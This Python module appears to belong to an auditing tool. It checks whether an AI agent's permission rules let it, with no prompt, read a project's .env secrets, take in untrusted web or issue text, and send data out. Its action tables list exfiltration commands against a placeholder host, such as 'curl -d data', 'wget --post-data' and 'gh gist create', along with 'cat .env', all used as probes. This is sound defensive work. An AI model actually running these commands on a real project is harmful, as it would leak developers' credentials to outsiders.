"""Whether an agent can read a secret, take in a stranger's text and send data out, all with no prompt."""

from collections.abc import Iterator, Mapping
from dataclasses import replace
from typing import NamedTuple

from ctxaudit.agents.enforcement import Action, Enforcer
from ctxaudit.agents.registry import agent_named
from ctxaudit.agents.secrets import ENV_TEMPLATES
from ctxaudit.findings import Evidence
from ctxaudit.repo import Repo
from ctxaudit.repo.data import line_of
from ctxaudit.repo.ignore import is_ignored

_PAGE = "https://stranger.example/page"
_WAYS_IN = {
    "fetch any page": Action("fetch", _PAGE),
    "run `curl`": Action("run", f"curl {_PAGE}"),
    "run `wget`": Action("run", f"wget {_PAGE}"),
    "search the web": Action("mcp", "WebSearch"),
    "read any GitHub issue": Action("run", "gh issue view 1"),
}
_WAYS_OUT = {
    "send data with `curl`": Action("run", f"curl -d data {_PAGE}"),
    "send data with `wget`": Action("run", f"wget --post-data data {_PAGE}"),
    "put data in the address of a fetch": Action("fetch", f"{_PAGE}?data"),
    "publish a gist": Action("run", "gh gist create notes.txt"),
}
_USUAL_SECRETS = (".env", ".env.local")
_EXAMPLES = (*ENV_TEMPLATES, ".env.local.example")


class Exposure(NamedTuple):
    secret: str
    evidence: Evidence
    """What shows that the project keeps this file."""
    way_in: Evidence
    way_out: Evidence
    """Their notes complete "The agent may ..."."""


def exposure(repo: Repo, enforcer: Enforcer) -> Exposure | None:
    way_out = _pre_approved(enforcer, _WAYS_OUT)
    way_in = way_out and _pre_approved(enforcer, _WAYS_IN)
    if not way_in or not way_out:
        return None
    for secret, evidence in _secret_files(repo):
        readings = Action("read", secret), Action("run", f"cat {secret}")
        if any(enforcer.decide(action).outcome == "allow" for action in readings):
            return Exposure(secret, evidence, way_in, way_out)
    return None


def _pre_approved(enforcer: Enforcer, ways: Mapping[str, Action]) -> Evidence | None:
    for description, action in ways.items():
        if action.kind == "fetch" and not agent_named(enforcer.agent).fetches_any_address:
            continue
        decision = enforcer.decide(action)
        if decision.outcome == "allow" and decision.evidence:
            return replace(decision.evidence[0], note=description)
    return None


def _secret_files(repo: Repo) -> Iterator[tuple[str, Evidence]]:
    """Those on disk, or else the one that the repository expects each developer to make."""
    present = list(filter(repo.is_file, _USUAL_SECRETS))
    yield from ((name, Evidence(name, None, "holds the project's secrets")) for name in present)
    expected = next((name for name in _USUAL_SECRETS if is_ignored(repo, name)), None)
    if present or not expected:
        return
    if example := repo.first_file("", *_EXAMPLES):
        yield expected, Evidence(example, None, f"developers keep their secrets in {expected}")
    else:
        yield (
            expected,
            Evidence(".gitignore", line_of(repo, ".gitignore", expected), f"keeps {expected} out of git"),
        )
